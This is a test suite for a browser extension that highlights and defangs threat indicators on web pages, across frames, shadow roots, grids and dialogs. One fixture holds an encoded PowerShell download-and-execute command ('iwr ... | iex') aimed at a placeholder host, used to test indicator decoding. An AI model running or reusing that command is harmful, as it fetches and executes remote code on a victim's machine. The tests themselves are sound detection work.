// A page is read, stepped through and pointed at by how it is laid out, not by how its nodes are stored.

import { componentPage, framesOfEachKind } from './support/components';
import {
  button,
  cardOn,
  currentText,
  expect,
  expectPainted,
  expectTexts,
  expectToEmpty,
  exported,
  pointAt,
  test,
} from './support/fixtures';
import { ENRICH, reply } from './support/stage';

const ENCODED = Buffer.from("iwr 'http://drop.example/a.ps1' | iex; ping bad.example", 'utf16le').toString('base64');

test("a component's slots are apart, unless they touch on the screen", async ({ spoor }) => {
  await spoor.connect(['198.51.100.77', 'bad.example', 'whole.example', 'tag.example', 'lit.example']);
  const component = (name, inner, light) =>
    `<${name}><template shadowrootmode=closed>${inner}</template>${light}</${name}>`;
  const cells = '<span style="margin-right:20px"><slot name=a></slot></span><span><slot name=b></slot></span>';
  const tag = (text) => component('x-tag', '<span style="padding:0 6px"><slot></slot></span>', text);
  const page = await spoor.visit(`<p>${component('x-row', cells, '<b slot=a>198.51.100.7</b><b slot=b>7</b>')}
    <p>${component('x-row', cells, '<b slot=a>bad.example</b><b slot=b>Blocked</b>')}
    <p>${component('x-row', cells, '<b slot=a>whole</b><i slot=a>.example</i>')}
    <p>${tag('tag.example')}${tag('New')}
    <p>${component('x-hl', '<slot></slot>', 'lit')}<!---->.example`);
  await expectPainted(page, ['bad.example', 'whole.example', 'tag.example', 'lit.example']);
});

test('rows are read again when their style sheet comes late, or their class changes', async ({ spoor, stage }) => {
  await spoor.connect(['late.example', 'class.example', 'first.example', '198.51.100.77']);
  stage.on('/late.css', reply(200, '.late span { margin: 8px }', { 'content-type': 'text/css' }));
  const page = await spoor.visit(`<style>.cells { display: flex }</style><p>first.example
    <p class=late><span><a>late.example</a></span><span>Blocked</span><p id=row><span>class.example</span><span>Blocked</span>
    <p class=late><span>198.51.100.7</span><span>7</span>`);
  await expectPainted(page, ['first.example', '198.51.100.77']);
  await page.addStyleTag({ url: '/late.css' });
  await expectPainted(page, ['first.example', 'late.example']);
  await page.evaluate(() => window.row.classList.add('cells'));
  await expectPainted(page, ['first.example', 'late.example', 'class.example']);
  // As styles that are made in a script do, which no event announces.
  await page.evaluate(() => document.styleSheets[0].insertRule('#row { display: block }'));
  await expectPainted(page, ['first.example', 'late.example']);
});

async function expectSteps(spoor, page, texts, command) {
  const current = async () => (await Promise.all(page.frames().map(currentText))).join('');
  for (const text of texts) {
    await spoor.nextMatch(page, command);
    await expect.poll(current).toBe(`${text}.bad.example`);
  }
}

test('stepping follows the screen, through frames and into closed details', async ({ spoor, stage }) => {
  await spoor.connect(['bad.example']);
  const frame = (html, site) => `<iframe src="${stage.page(html, { site })}"></iframe>`;
  const page =
    await spoor.visit(`<p>a.bad.example</p>${frame(`b.bad.example${frame('c.bad.example', 'two')}d.bad.example`, 'one')}
    <div style="display:flex;flex-direction:column-reverse"><p>f.bad.example<p>e.bad.example</div>
    <details><summary>More</summary><details><p>g.bad.example</details></details><p hidden>hidden.bad.example</p>
    <details>${frame(frame('h.bad.example', 'two'), 'one')}</details>`);
  await expect.poll(() => spoor.badge(page)).toBe('9');
  await expectSteps(spoor, page, 'abcdefgha');
  await expect(page.locator('details:not([open])')).toHaveCount(0);
  await expectSteps(spoor, page, 'hgfedcba', 'previous-match');
  const panel = await spoor.panel('Page', page);
  await button(panel, 'hidden[.]bad[.]example').click();
  await expect(panel.getByRole('listitem').filter({ hasText: 'hidden[.]bad' })).toContainText('hidden on the page');
});

test('stepping reaches sandboxed, blank and blob frames', async ({ spoor }) => {
  await spoor.connect(['bad.example']);
  const page = await spoor.visit(framesOfEachKind('bad.example'));
  await expect((await spoor.panel('Page', page)).getByText('4×')).toBeVisible();
  for (let count = 1; count <= 4; count++) {
    await spoor.nextMatch(page);
    await expect.poll(() => page.evaluate(() => Math.round(scrollY / 2000))).toBe(count);
  }
});

test('stepping goes through all of a virtualised grid, and then starts at its top', async ({ spoor, stage }) => {
  await spoor.connect(['bad.example']);
  const rows = [...Array.from({ length: 20 }, (_, at) => at), 55, 90];
  const lines = Array.from({ length: 100 }, (_, at) => (rows.includes(at) ? `h${at}.bad.example` : 'allowed'));
  const page = await spoor.open(await componentPage(stage, 'grid', lines));
  await expect.poll(() => spoor.badge(page)).toMatch(/^\d+\+/);
  const names = rows.map((at) => `h${at}`);
  await expectSteps(spoor, page, [...names, 'h0']);
  await expectSteps(spoor, page, names.toReversed(), 'previous-match');
});

test('a grid with no match drawn is searched in its turn, from either side', async ({ spoor, stage }) => {
  await spoor.connect(['bad.example']);
  const lines = Array.from({ length: 60 }, (_, at) => ([30, 55].includes(at) ? `h${at}.bad.example` : 'allowed'));
  const page = await spoor.open(await componentPage(stage, 'grid', lines));
  await page.evaluate(() => document.body.append('x.bad.example'));
  await expect.poll(() => spoor.badge(page)).toBe('1+');
  await expectSteps(spoor, page, ['h30', 'h55', 'x', 'h30']);
  await expectSteps(spoor, page, ['x', 'h55', 'h30'], 'previous-match');
});

test('on a quiet site, a step takes the focus off the control that Enter would press', async ({ spoor }) => {
  await spoor.connect(['bad.example']);
  await spoor.set({ defaultSiteMode: 'quiet' });
  const page = await spoor.visit('<p>bad.example</p><button autofocus>Delete</button>');
  await expect.poll(() => spoor.badge(page)).toBe('1');
  await expect(button(page, 'Delete')).toBeFocused();
  await spoor.nextMatch(page);
  await expect(button(page, 'Delete')).not.toBeFocused();
});

test("Enter after a step enriches the match behind a modal dialog, and does not press the dialog's button", async ({
  spoor,
  stage,
}) => {
  await spoor.connect(['bad.example']);
  const page = await spoor.visit(
    '<p>bad.example</p><dialog id=box><button onclick="pressed = true">Delete</button></dialog>',
  );
  await page.evaluate(() => window.box.showModal());
  await expect.poll(() => spoor.badge(page)).toBe('1');
  await spoor.nextMatch(page);
  await expect.poll((await cardOn(page)).text).toContain('bad[.]example');
  await page.keyboard.press('Enter');
  await expect.poll(() => stage.seen(ENRICH).length).toBe(1);
  expect(await page.evaluate(() => window.pressed)).toBeUndefined();
});

test('a value under a link that covers its row has a card beside it, at any zoom, but not one under a curtain', async ({
  spoor,
}) => {
  await spoor.connect(['bad.example', 'under.example']);
  const page =
    await spoor.visit(`<style>html { zoom: 1.5 } div { position: relative; margin: 40px } a::after, i { content: ''; position: absolute; inset: 0 }</style>
    <div><a href=/alerts/7 style="background:blue">Open</a> <span>bad.example</span></div><div>under.example<i style="background:white"></i></div>`);
  await expectPainted(page, ['bad.example', 'under.example']);
  const [card, point, covered] = [
    await cardOn(page),
    await pointAt(page, 'bad.example'),
    await pointAt(page, 'under.example'),
  ];
  await page.mouse.move(point.x, point.y);
  await expect.poll(card.text).toContain('bad[.]example');
  const [value, box] = [
    await page.evaluate(() => document.querySelector('span').getBoundingClientRect().toJSON()),
    await card.boxOf('.card'),
  ];
  expect([box.left - value.left, box.top - value.bottom].map(Math.round)).toEqual([0, 6]);
  await expectToEmpty(card.text, () => page.mouse.move(covered.x - 60, covered.y));
});

test('the count follows a frame in a shadow root when it goes', async ({ spoor }) => {
  await spoor.connect(['bad.example', 'framed.example']);
  const page = await spoor.visit(
    `bad.example<div id=host><template shadowrootmode=open><iframe srcdoc=framed.example></iframe></template></div>`,
  );
  await expect.poll(() => spoor.badge(page)).toBe('2');
  await page.evaluate(() => window.host.remove());
  await expect.poll(() => spoor.badge(page)).toBe('1');
});

test('a blank or a blob pop-out is listed under the site that made it', async ({ spoor }) => {
  await spoor.connect(['blank.example', 'blob.example']);
  const page = await spoor.visit('<p>Alerts', { site: 'siem' });
  const [popup, panel] = [await spoor.open('/popup.html'), await spoor.panel('Page')];
  for (const [name, make] of Object.entries({
    blank: () => void open().document.write('<p>blank.example'),
    blob: () => void open(URL.createObjectURL(new Blob(['<p>blob.example'], { type: 'text/html' }))),
  })) {
    const [popOut] = await Promise.all([page.waitForEvent('popup'), page.evaluate(make)]);
    await popOut.bringToFront();
    await expect(button(panel, `${name}[.]example`)).toBeVisible();
    await expect(panel.getByRole('heading', { name: 'siem.site.test' })).toBeVisible();
    await expect(popup.getByText('1 listed indicator on this page')).toBeVisible();
  }
});

test('the ticks outlast a change of address, and the export has the new one without its tokens', async ({ spoor }) => {
  await spoor.connect(['bad.example']);
  const page = await spoor.visit('<p>bad.example other.example');
  const panel = await spoor.panel('Page', page);
  await panel.getByRole('checkbox', { name: /other/ }).uncheck();
  await page.evaluate(() => {
    history.pushState(null, '', '/alert?id=7&access_token=hush#id_token=hush');
    document.body.append(' new.example');
  });
  await expect(button(panel, 'new[.]example')).toBeVisible();
  const text = await exported(panel, 'JSON');
  const { indicators, page: where } = JSON.parse(text);
  expect([indicators.map(({ value }) => value), new URL(where.url).search]).toEqual([
    ['bad.example', 'new.example'],
    '?id=7',
  ]);
  expect(text).not.toContain('hush');
});

test('what an encoded command holds is listed, counted and can be right-clicked', async ({ spoor }) => {
  await spoor.connect(['bad.example']);
  const page = await spoor.visit(`<td>powershell.exe -nop -enc ${ENCODED}<p>CreateRemoteThread64WithOptions`);
  await expectPainted(page, [ENCODED]);
  await expect.poll(() => spoor.badge(page)).toBe('1');
  const panel = await spoor.panel('Page', page);
  await expect(panel.getByRole('listitem')).toHaveText([
    /bad\[\.\]example.*Decoded/s,
    /drop\[\.\]example\/a\.ps1.*Decoded/s,
  ]);
  await expect(
    await spoor.enrichAt(page, await pointAt(page, ENCODED.slice(0, 20))).then((view) => view.locator('main')),
  ).toContainText('2 indicators');
});

test('Base64 is read whole over its lines and beside other values, and a token is left alone', async ({ spoor }) => {
  await spoor.connect(['198.51.100.7']);
  const encode = (text, alphabet = 'base64') => Buffer.from(text).toString(alphabet);
  // The first line ends one digit short of the address.
  const lines = (end) => encode(`${'echo now; ping'.padEnd(45)}198.51.100.7${end} && id`).match(/.{1,76}/g);
  const token = [
    { alg: 'RS256', kid: 'one' },
    { iss: 'https://idp.example/a', upn: 'staff@corp.example' },
  ].map((part) => encode(JSON.stringify(part), 'base64url'));
  const page =
    await spoor.visit(`<p>${lines(1).join('<br>')}<pre>&gt; ${lines(2).join('\n&gt; ')}</pre><p>'${lines(3).join("' + '")}'
    <p>${'ab'.repeat(32)} ${encode('ping -c1 198.51.100.74 now')}<p>Bearer ${token.join('.')}.c2lnbmF0dXJlLW9mLWl0`);
  const rows = (await spoor.panel('Page', page)).getByRole('listitem').locator('.reveal');
  await expectTexts(
    () => rows.allTextContents(),
    ['ab'.repeat(32), ...[1, 2, 3, 4].map((end) => `198[.]51[.]100[.]7${end}`)],
  );
});
